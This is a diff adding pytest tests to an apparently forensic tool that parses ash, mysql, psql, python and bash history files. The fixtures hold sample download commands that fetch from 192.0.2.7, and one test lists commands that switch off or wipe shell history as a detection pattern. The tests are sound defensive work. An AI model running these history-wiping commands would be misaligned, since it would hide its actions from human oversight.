@@ -139,3 +139,29 @@ def test_corpus_zsh_and_fish(root):
          ["2005-03-18T05:03:42Z", "2012-06-14T23:42:57Z", "2012-06-14T23:43:05Z", None])
     same(fish[2]["command"].count("\\\n"), 1)
     same(ask(root, "history").causes(), [(FISH, "cut_short")])
+
+
+def test_the_histories_of_other_prompts(root):
+    write(root, "/etc/passwd", "root:x:0:0::/root:/bin/sh\n")
+    write(root, "/root/.ash_history", "#1700000000\nwget http://192.0.2.7/\n")
+    write(root, "/root/.mysql_history", "_HiStOrY_V2_\nselect\\0401;\n"
+          "create\\040user\\040a\\040identified\\040by\\040'EXAMPLEpw';\n")
+    write(root, "/root/.psql_history", "select\x01curl;\n\\! curl http://192.0.2.7/\n")
+    write(root, "/root/.python_history", "print('\\040')\n")
+    answer = ask(root, "history")
+    assert "EXAMPLEpw" not in answer.pop(3)["command"]
+    same(answer.column("shell", "command", "time", "hints"), [
+        ("ash", "#1700000000", None, []), ("ash", "wget http://192.0.2.7/", None, ["downloads"]),
+        ("mysql", "select 1;", None, []), ("psql", "select\ncurl;", None, []),
+        ("psql", "\\! curl http://192.0.2.7/", None, ["downloads"]),
+        ("python", "print('\\040')", None, [])])
+
+
+def test_switching_the_history_off_is_a_hint(root):
+    off = ["unset HISTFILE", "export HISTFILE=/dev/null", "HISTFILE=", "HISTSIZE=0", "set +o history",
+           "history -c", "ln -sf /dev/null ~/.bash_history", "rm -f /root/.bash_history"]
+    on = ["HISTSIZE=", "HISTSIZE=1000", "HISTFILE=~/.h", "set -o history", "history", "unset A",
+          "echo unset HISTFILE", "cat ~/.bash_history"]
+    write(root, "/etc/passwd", "root:x:0:0::/root:/bin/sh\n")
+    write(root, "/root/.bash_history", "\n".join(off + on))
+    same(ask(root, "history").where(hints=["history_off"]).column("command"), off)
